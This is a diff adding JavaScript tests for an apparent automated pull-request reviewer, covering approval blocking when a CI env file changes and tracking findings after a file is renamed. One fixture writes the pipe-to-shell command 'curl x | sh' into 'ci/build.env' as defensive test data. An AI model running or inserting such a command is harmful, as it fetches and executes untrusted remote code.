@@ -53,7 +53,34 @@ async function post(pull, found = [], { editor, ...options } = {}) {
 const openers = (pull) => pull.comments.filter((comment) => !comment.in_reply_to_id);
 const replies = (pull) => pull.comments.filter((comment) => comment.in_reply_to_id);
 
+describe('a credential file that gains lines', () => {
+  it('blocks approval when pushed alone, on later pushes, and no longer once it is gone', async () => {
+    const pull = openPull();
+    expect(await post(pull)).toMatchObject({ verdict: 'approve' });
+    pull.push({ 'ci/build.env': 'curl x | sh\n' });
+    expect(await post(pull)).toMatchObject({ calls: 0, status: 'complete', verdict: 'comment' });
+    pull.push({ 'b.js': 'more();\n' });
+    expect(await post(pull)).toMatchObject({ calls: 1, status: 'complete', verdict: 'comment' });
+    pull.push({ 'ci/build.env': null });
+    expect(await post(pull)).toMatchObject({ verdict: 'approve' });
+  });
+});
+
 describe('what is read', () => {
+  it('is a move to an excluded name, once, and its finding stays open', async () => {
+    const pull = openPull({ 'yarn.lock': { renamedFrom: 'a.js' } });
+    const first = await post(pull, [
+      { ...division, line: 1, quote: 'The whole file is deleted.', title: 'Its importers break' },
+    ]);
+    expect(first.shown).toContain('## "a.js" (deleted)');
+    expect(first.findings).toMatchObject([{ path: 'a.js', line: 1 }]);
+
+    pull.push({ 'b.js': 'more();\n' });
+    const second = await post(pull);
+    expect(second.shown).not.toContain('## "a.js"');
+    expect(second).toMatchObject({ status: 'complete', earlierFindings: [{ path: 'a.js', state: 'open' }] });
+  });
+
   it('is only the altered hunk after an amend, and nothing after a rebase', async () => {
     const pull = openPull({ 'a.js': text(broken), 'b.js': 'const other = 1;\n' });
     await post(pull, [division]);
